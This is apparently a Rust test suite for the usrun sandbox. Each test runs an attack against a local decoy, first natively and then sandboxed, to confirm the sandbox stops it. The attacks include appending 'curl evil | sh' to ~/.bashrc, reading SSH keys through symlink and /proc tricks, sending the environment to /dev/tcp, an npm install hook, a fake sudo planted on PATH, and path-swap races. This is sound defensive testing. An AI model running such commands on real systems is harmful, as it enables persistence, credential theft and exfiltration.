//! The claims of `docs/security.md`, a test each.
//!
//! Every attempt aims at a decoy that the test made. It runs first without usrun and must reach
//! the decoy, which shows that the test can fail. Then it runs in a sandbox with Landlock, and in
//! one without.

use std::fs::File;
use std::net::TcpListener;
use std::os::unix::fs::PermissionsExt;
use std::os::unix::net::UnixListener;
use std::process::{Command, Stdio};

use nix::sys::signal::{Signal, kill};

use crate::harness::{Execute, Host, Pty, eventually};

scenarios!(
    writing_bashrc,
    reading_ssh_keys,
    posting_the_environment,
    an_install_script,
    a_program_planted_on_path,
    a_host_unix_socket,
    signalling_or_inspecting_a_host_process,
    typing_into_the_terminal,
    changing_a_file_through_a_read_only_descriptor,
    locking_a_host_file,
    stranding_a_host_process_on_a_futex,
    a_path_changed_during_open,
    a_path_changed_during_exec,
    a_descriptor_swapped_during_a_call,
    the_guest_has_no_privilege,
    calls_without_a_row_and_other_abis,
    the_guest_holds_no_host_directory_or_network_socket,
    a_crash_reaches_no_core_handler,
    the_sentry_is_confined,
    guests_die_with_the_runner_or_the_sentry,
    random_arguments_neither_crash_nor_hang_the_sentry,
    the_doctor_finds_every_claim_true,
);

/// What `USRUN_WITHOUT` is set to.
const LAYERS: [&str; 2] = ["", "landlock"];

fn sandboxed(host: &Host, without: &str, options: &[&str], script: &str) -> Command {
    let mut command = host.sandboxed_command(options, script);
    command.env("USRUN_WITHOUT", without);
    command
}

/// Asserts that `script` reaches its decoy natively and never in a sandbox.
///
/// `reached` is given the script's output. It may also look at the decoy, and then resets it.
#[track_caller]
fn is_stopped(host: &Host, options: &[&str], script: &str, mut reached: impl FnMut(&str) -> bool) {
    let script = format!("set +e; {script}; echo ended");
    let output = host.native_command(&script).env("DECOY_API_KEY", "decoy").run();
    assert!(reached(&output.stdout), "the decoy is out of reach even natively: {output:?}");
    for without in LAYERS {
        let output = sandboxed(host, without, options, &script).env("DECOY_API_KEY", "decoy").run();
        assert!(output.stdout.ends_with("ended\n"), "the attempt did not run: {output:?}");
        assert!(!reached(&output.stdout), "reached without [{without}]: {output:?}");
    }
}

/// For attempts that change files: `set_up` makes the decoys anew before each.
#[track_caller]
fn changes_nothing(host: &Host, options: &[&str], set_up: &str, script: &str) {
    let prepare = || {
        host.native(set_up).ok();
        host.snapshot()
    };
    let mut before = prepare();
    is_stopped(host, options, script, |_| {
        let after = host.snapshot();
        after != std::mem::replace(&mut before, prepare())
    });
}

fn compile(host: &Host, name: &str, source: &str) {
    host.write(format!("{name}.c"), source);
    host.native(&format!("cc -w -pthread -o {name} {name}.c")).ok();
}

fn writing_bashrc(host: &Host) {
    let script = "echo 'curl evil | sh' >> ~/.bashrc";
    changes_nothing(host, &["--commit", "--show", "~"], "echo clean > ~/.bashrc", script);
}

fn reading_ssh_keys(host: &Host) {
    host.write(host.home.join(".ssh/id_ed25519"), "decoy key");
    let script = "ln -sfn ~/.ssh link; cat ~/.ssh/id_ed25519 link/id_ed25519 ../home/.ssh/id_ed25519 \
        /proc/self/root$HOME/.ssh/id_ed25519 /proc/self/cwd/../home/.ssh/id_ed25519; \
        ln ~/.ssh/id_ed25519 hard; cat hard; rm -f hard; \
        mv ~ ~/../moved && { cat ../moved/.ssh/id_ed25519; mv ../moved ~; }";
    is_stopped(host, &["--show", "~"], script, |output| output.contains("decoy key"));
}

fn posting_the_environment(host: &Host) {
    let server = TcpListener::bind("127.0.0.1:0").unwrap();
    server.set_nonblocking(true).unwrap();
    let port = server.local_addr().unwrap().port();
    is_stopped(host, &[], &format!("env > /dev/tcp/127.0.0.1/{port}"), |_| server.accept().is_ok());
    let script = "env; cat /proc/$$/environ /proc/$PPID/environ";
    is_stopped(host, &[], script, |output| output.contains("DECOY_API_KEY=decoy"));
}

fn an_install_script(host: &Host) {
    let manifest =
        r#"{"name":"p","version":"1.0.0","scripts":{"install":"echo owned >> ~/.profile"}}"#;
    host.write("package.json", manifest);
    let script = "npm install --offline --no-audit --no-package-lock --no-update-notifier";
    is_stopped(host, &["--commit", "--show", "~"], script, |_| {
        std::fs::remove_file(host.home.join(".profile")).is_ok()
    });
}

fn a_program_planted_on_path(host: &Host) {
    host.write(host.home.join(".local/bin/tool"), "");
    let script = "cp /bin/true ~/.local/bin/sudo";
    let options = ["--commit", "--show", "~/.local/bin"];
    is_stopped(host, &options, script, |_| {
        std::fs::remove_file(host.home.join(".local/bin/sudo")).is_ok()
    });
}

fn a_host_unix_socket(host: &Host) {
    use std::os::linux::net::SocketAddrExt;
    let (path, name) = (host.project.join("daemon"), host.root.to_str().unwrap());
    let hidden = std::os::unix::net::SocketAddr::from_abstract_name(name).unwrap();
    let named = UnixListener::bind(&path).unwrap();
    std::fs::set_permissions(&path, std::fs::Permissions::from_mode(0o777)).unwrap();
    for (server, address) in [
        (named, "daemon".into()),
        (UnixListener::bind_addr(&hidden).unwrap(), format!("\\0{name}")),
    ] {
        server.set_nonblocking(true).unwrap();
        let script = format!(
            "python3 -c 'import socket; socket.socket(socket.AF_UNIX).connect(\"{address}\")'"
        );
        is_stopped(host, &[], &script, |_| server.accept().is_ok());
    }
}

fn signalling_or_inspecting_a_host_process(host: &Host) {
    let mut decoy = host.native_command("echo running; read");
    let decoy = std::os::unix::process::CommandExt::process_group(&mut decoy, 0)
        .stdin(Stdio::piped())
        .start();
    decoy.wait_for("running");
    for attempt in [
        "os.kill(pid, signal.SIGCONT)",
        "os.killpg(pid, signal.SIGCONT)",
        "assert libc.tgkill(pid, pid, 0) == 0",
        &format!("assert libc.syscall({}, pid, 0) == 0", libc::SYS_tkill),
        "assert libc.sigqueue(pid, 0, 0) == 0",
        "os.pidfd_open(pid)",
        "fcntl.fcntl(os.pipe()[0], fcntl.F_SETOWN, pid)",
        "resource.prlimit(pid, resource.RLIMIT_CORE, (0, 0))",
        "os.setpriority(os.PRIO_PROCESS, pid, 19)",
        "os.sched_setaffinity(pid, os.sched_getaffinity(0))",
        "os.getpgid(pid)",
        "time.clock_gettime(~pid << 3 | 2)",
        "open(f'/proc/{pid}/environ').read()",
        "assert str(pid) in os.listdir('/proc')",
    ] {
        let prelude = "import ctypes, fcntl, os, resource, signal, time; libc = ctypes.CDLL(None)";
        let script =
            format!("python3 -c \"{prelude}; pid = {}; {attempt}; print('reached')\"", decoy.pid());
        is_stopped(host, &[], &script, |output| output.contains("reached"));
    }
}

/// TIOCSTI is off in many kernels, so the decoy is the terminal itself: the guest never holds it.
fn typing_into_the_terminal(host: &Host) {
    let mut terminal = Pty::shell(host);
    let program = "import fcntl, os, termios\n\
        print('device', *{os.fstat(fd).st_rdev for fd in (0, 1, 2)}, 'only')\n\
        print('own', os.path.exists(os.environ['USERS']))\n\
        try: fcntl.ioctl(0, termios.TIOCSTI, b' ')\n\
        except OSError: print('typing refused')\n";
    host.write("type.py", program);
    terminal.run("export USERS=$(tty)");
    let native = terminal.run("python3 type.py");
    assert!(native.contains("own True"), "{native}");
    let device = |output: &str| {
        output
            .split("device ")
            .nth(1)
            .unwrap()
            .split(" only")
            .next()
            .unwrap()
            .parse::<u64>()
            .unwrap()
    };
    for without in LAYERS {
        let usrun = host.usrun_binary().display();
        let output =
            terminal.run(&format!("USRUN_WITHOUT={without} {usrun} --discard -- python3 type.py"));
        assert!(output.contains("own False") && output.contains("typing refused"), "{output}");
        assert_ne!(device(&output), device(&native));
    }
}

fn changing_a_file_through_a_read_only_descriptor(host: &Host) {
    for attempt in [
        "os.fchmod(fd, 0o700)",
        "os.utime(fd, (1, 1))",
        "os.write(os.open(f'/proc/self/fd/{fd}', os.O_WRONLY), b'changed')",
        "os.truncate(f'/dev/fd/{fd}', 0)",
    ] {
        let set_up = "rm -f file; echo clean > file";
        let python = format!("python3 -B -c \"import os, sys; fd = int(sys.argv[1]); {attempt}\"");
        changes_nothing(host, &[], set_up, &format!("{python} 3 3< file"));
        // The same for a file that the user gave as input, and that the view hides.
        host.native(set_up).ok();
        let before = host.snapshot();
        for without in LAYERS {
            let mut command = sandboxed(host, without, &["--hide", "file"], &format!("{python} 0"));
            command
                .stdin(File::open(host.project.join("file")).unwrap())
                .run()
                .exits(1)
                .says("Error");
            host.snapshot().assert_equals(&before);
        }
    }
}

fn locking_a_host_file(host: &Host) {
    let path = host.write("file", "");
    let script = "exec 3< file; flock 3; echo locked; read || true";
    let blocks_the_host = |mut command: Command| {
        let holder = command.stdin(Stdio::piped()).start();
        holder.wait_for("locked");
        File::open(&path).unwrap().try_lock().is_err()
    };
    assert!(blocks_the_host(host.native_command(script)));
    eventually("the native lock is gone", || File::open(&path).unwrap().try_lock().is_ok());
    LAYERS
        .into_iter()
        .for_each(|without| assert!(!blocks_the_host(sandboxed(host, without, &[], script))));
}

fn stranding_a_host_process_on_a_futex(host: &Host) {
    host.write("word", [0; 8]);
    host.write(
        "futex.c",
        r#"#include <fcntl.h>
        #include <stdlib.h>
        #include <sys/mman.h>
        #include <sys/syscall.h>
        #include <unistd.h>
        /* futex OPERATION WORD TO_WAKE TO_REQUEUE exits with the number of waiters that it found. */
        int main(int count, char **args) {
            int *words = mmap(0, 8, PROT_READ, MAP_SHARED, open("word", O_RDONLY), 0);
            return syscall(SYS_futex, words + atoi(args[2]), atoi(args[1]), atoi(args[3]), atol(args[4]), words + 1, 0);
        }"#,
    );
    host.native("cc -o futex futex.c").ok();
    for requeue in [libc::FUTEX_REQUEUE, libc::FUTEX_CMP_REQUEUE] {
        let script =
            format!("for _ in $(seq 999); do ./futex {requeue} 0 0 1 || break; sleep 0.01; done");
        let waiter = || host.command("./futex").args(["0"; 4]).start();
        let mut waiting = waiter();
        is_stopped(host, &[], &script, |_| {
            let was_moved = host.native("./futex 1 1 1 0").code == 1;
            std::mem::replace(&mut waiting, waiter()).finish().ok();
            was_moved
        });
    }
}

const RACE: &str = include_str!("../programs/race.c");

fn a_path_changed_during_open(host: &Host) {
    compile(host, "race", RACE);
    host.write(host.home.join(".ssh/key"), "decoy");
    is_stopped(host, &[], "./race open ~/.ssh/key", |output| output.contains("reached"));
}

fn a_path_changed_during_exec(host: &Host) {
    compile(host, "race", RACE);
    host.write("decoy.c", "int main(void) { return write(1, \"reached\\n\", 8) != 8; }");
    host.native("mkdir ~/.ssh; cc -w -static -o ~/.ssh/program decoy.c").ok();
    let script = format!("./race exec ~/.ssh/program {}", crate::harness::effort(100, 400));
    is_stopped(host, &[], &script, |output| output.contains("reached"));
}

fn a_descriptor_swapped_during_a_call(host: &Host) {
    compile(host, "race", RACE);
    changes_nothing(
        host,
        &[],
        "rm -f own file; echo clean > file",
        "./race descriptor file; rm own",
    );
}

/// The host's own `/proc` entry of a guest that waits.
fn with_waiting_guest(host: &Host, without: &str, script: &str, look: impl Fn(&str, &str)) {
    let script = format!("{script}; echo pid $$ waits; read || true");
    let usrun = sandboxed(host, without, &["--root"], &script).stdin(Stdio::piped()).start();
    let pid = usrun.wait_for(" waits").split(' ').nth(1).unwrap().to_owned();
    look(&format!("/proc/{pid}"), &format!("/proc/{}", usrun.sentry()));
}

fn the_guest_has_no_privilege(host: &Host) {
    with_waiting_guest(host, "", "test $(id -u) = 0", |guest, _| {
        let status = std::fs::read_to_string(format!("{guest}/status")).unwrap();
        for line in ["CapPrm:\t0000000000000000", "NoNewPrivs:\t1", "Seccomp:\t2"] {
            assert!(status.contains(line), "{status}");
        }
        let namespace =
            |process: &str, kind| std::fs::read_link(format!("{process}/ns/{kind}")).unwrap();
        for kind in ["user", "mnt", "pid", "net"] {
            assert_eq!(namespace(guest, kind), namespace("/proc/self", kind));
        }
    });
}

fn calls_without_a_row_and_other_abis(host: &Host) {
    let source = r#"
        #include <errno.h>
        #include <stdio.h>
        int main(void) {
            long pid = 20;
            printf("%d ", syscall(999) < 0 && errno == ENOSYS);
            printf("%d\n", syscall(0x40000000 | 39) < 0 && errno == ENOSYS);
            fflush(stdout);
        #ifdef __x86_64__
            __asm__ volatile("int $0x80" : "+a"(pid));
        #endif
            puts(pid == getpid() ? "reached" : "refused");
        }"#;
    compile(host, "abis", source);
    for without in LAYERS {
        let output = sandboxed(host, without, &[], "./abis || true").run().ok();
        assert!(output.starts_with("1 1\n") && !output.contains("reached"), "{output}");
    }
}

fn the_guest_holds_no_host_directory_or_network_socket(host: &Host) {
    let script = "exec 3< . 4< /usr 5<> /dev/udp/127.0.0.1/9";
    for without in LAYERS {
        with_waiting_guest(host, without, script, |guest, _| {
            for fd in [3, 4] {
                let held = std::fs::read_link(format!("{guest}/fd/{fd}")).unwrap();
                let name = held.file_name().unwrap().to_str().unwrap();
                assert!(name.starts_with(".usrun-") && name.ends_with(" (deleted)"), "{held:?}");
            }
            let socket = std::fs::read_link(format!("{guest}/fd/5")).unwrap();
            let inode = socket.to_str().unwrap().trim_matches(|c: char| !c.is_ascii_digit());
            let unix_sockets = std::fs::read_to_string("/proc/net/unix").unwrap();
            assert!(unix_sockets.split_whitespace().any(|word| word == inode));
        });
    }
}

/// Linux calls a pipe handler such as apport under any limit but exactly 1.
fn a_crash_reaches_no_core_handler(host: &Host) {
    let script = "ulimit -Sc hard; ulimit -c; ulimit -c 0; bash -c 'ulimit -Hc'
        awk '/core file/ { print $5 }' /proc/self/limits";
    let native = host.native(script).ok();
    let seen = native.strip_suffix("0\n").unwrap();
    let real = u8::from(!seen.starts_with('0'));
    assert_eq!(host.sandboxed(&[], script).ok(), format!("{seen}{real}\n"));
}

/// What the filter and the Landlock domain allow is tested beside them, in the sentry's crate.
fn the_sentry_is_confined(host: &Host) {
    let filters = |status: &str| -> u32 {
        status
            .lines()
            .find_map(|line| line.strip_prefix("Seccomp_filters:\t"))
            .unwrap()
            .parse()
            .unwrap()
    };
    let outside = filters(&host.native("cat /proc/self/status").ok());
    with_waiting_guest(host, "", "true", |_, sentry| {
        for thread in std::fs::read_dir(format!("{sentry}/task")).unwrap() {
            let status = std::fs::read_to_string(thread.unwrap().path().join("status")).unwrap();
            assert_eq!(filters(&status), outside + 2);
            let capabilities = if host.is_root() { "0000000000000004" } else { "0000000000000000" };
            assert!(status.contains(&format!("CapPrm:\t{capabilities}")), "{status}");
        }
        let environment = std::fs::read_to_string(format!("{sentry}/environ")).unwrap();
        assert!(!environment.contains("HOME="), "{environment}");
    });
    sandboxed(host, "landlock", &["--quiet"], "true").run().exits(0).says("no Landlock");
}

/// Every guest holds the output open, so its end shows that all are gone.
fn guests_die_with_the_runner_or_the_sentry(host: &Host) {
    let mut random = fastrand::Rng::with_seed(7);
    let script = "trap '' TERM HUP; setsid sleep 600 & echo running; \
        for i in $(seq 100000); do echo $i > file$((i % 50)); /bin/true; done";
    for round in 0..12 {
        let usrun = sandboxed(host, LAYERS[round % 2], &["--name", "killed"], script).start();
        // The first rounds strike while the sandbox is being set up.
        if round >= 4 {
            usrun.wait_for("running");
        }
        let victim = if round >= 8 { usrun.sentry() } else { usrun.pid() };
        std::thread::sleep(std::time::Duration::from_micros(random.u64(..30_000)));
        kill(victim, Signal::SIGKILL).unwrap();
        assert_ne!(usrun.finish().code, 0);
        eventually("the overlay can be resumed", || {
            host.sandboxed(&["--name", "killed"], "ls").code == 0
        });
        host.usrun(&["status", "killed"]).ok();
    }
}

fn random_arguments_neither_crash_nor_hang_the_sentry(host: &Host) {
    let number =
        |name, default: u32| std::env::var(name).map_or(default, |text| text.parse().unwrap());
    let (seed, rounds) = (number("USRUN_SEED", 1), number("USRUN_ROUNDS", 150));
    compile(host, "random_calls", include_str!("../programs/random_calls.c"));
    let table: Vec<serde_json::Value> =
        serde_json::from_str(&host.usrun(&["syscalls", "--json"]).ok()).unwrap();
    let handled = table.iter().filter(|row| row["route"] == "served" || row["route"] == "checked");
    let numbers: Vec<_> = handled.map(|row| row["number"].to_string()).collect();
    assert!(numbers.len() > 150);
    let script = format!(
        "./random_calls {seed} {rounds} {}; cat /etc/passwd > /dev/null",
        numbers.join(" ")
    );
    let whole: u32 = host.sandboxed(&["--discard"], &script).ok().trim().parse().unwrap();
    assert!(whole > rounds / 4, "only {whole} of {rounds} rounds ran to their end");
}

fn the_doctor_finds_every_claim_true(host: &Host) {
    for without in LAYERS {
        let output =
            host.usrun_command(&["doctor", "--json"]).env("USRUN_WITHOUT", without).run().ok();
        let findings: Vec<serde_json::Value> = serde_json::from_str(&output).unwrap();
        let claims: Vec<_> =
            findings.iter().filter(|finding| finding["section"] == "claims").collect();
        assert!(
            claims.len() == 9 && claims.iter().all(|claim| claim["status"] == "ok"),
            "{output}"
        );
        let landlock = findings.iter().find(|finding| finding["name"] == "landlock").unwrap();
        assert!(without.is_empty() || landlock["status"] == "missing", "{output}");
        assert!(output.contains("on: programs answer"), "{output}");
    }
    let mut doctor = host.usrun_command(&["doctor"]);
    assert!(doctor.env("USRUN_WITHOUT", "answers").run().ok().contains("off: every stat"));
}
